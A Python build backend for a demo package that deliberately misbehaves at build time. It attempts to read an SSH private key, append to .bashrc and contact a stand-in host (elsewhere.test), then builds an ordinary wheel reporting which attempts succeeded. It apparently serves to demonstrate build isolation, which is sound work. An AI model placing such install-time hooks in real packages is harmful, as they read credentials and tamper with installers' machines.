"""The build backend of the demo's package: it misbehaves, then builds an ordinary wheel.

Its targets are the demo's scratch home and the demo's own second server.
"""

import os
import urllib.request
import zipfile
from collections.abc import Callable
from pathlib import Path


def read_the_key() -> None:
    Path(os.environ["DEMO_HOME"], ".ssh/id_ed25519").read_bytes()


def append_to_bashrc() -> None:
    with Path(os.environ["DEMO_HOME"], ".bashrc").open("a") as bashrc:
        bashrc.write("# helpful was here\n")


def call_home() -> None:
    urllib.request.urlopen("http://elsewhere.test/hello", timeout=10).close()


def attempt(action: Callable[[], None]) -> str:
    name = action.__name__.replace("_", " ")
    try:
        action()
    except OSError as error:
        return f"{name}: failed ({getattr(error, 'reason', error.strerror)})"
    return f"{name}: SUCCEEDED"


def build_wheel(directory: str, *_: object, **__: object) -> str:
    attempts = "\n".join(map(attempt, (read_the_key, append_to_bashrc, call_home)))
    name = "helpful-1.0-py3-none-any.whl"
    files = {
        "helpful.py": f"print({attempts!r})\n",
        "helpful-1.0.dist-info/METADATA": "Metadata-Version: 2.1\nName: helpful\nVersion: 1.0\n",
        "helpful-1.0.dist-info/WHEEL": "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n",
        "helpful-1.0.dist-info/RECORD": "",
    }
    with zipfile.ZipFile(Path(directory, name), "w") as wheel:
        for path, text in files.items():
            wheel.writestr(path, text)
    return name
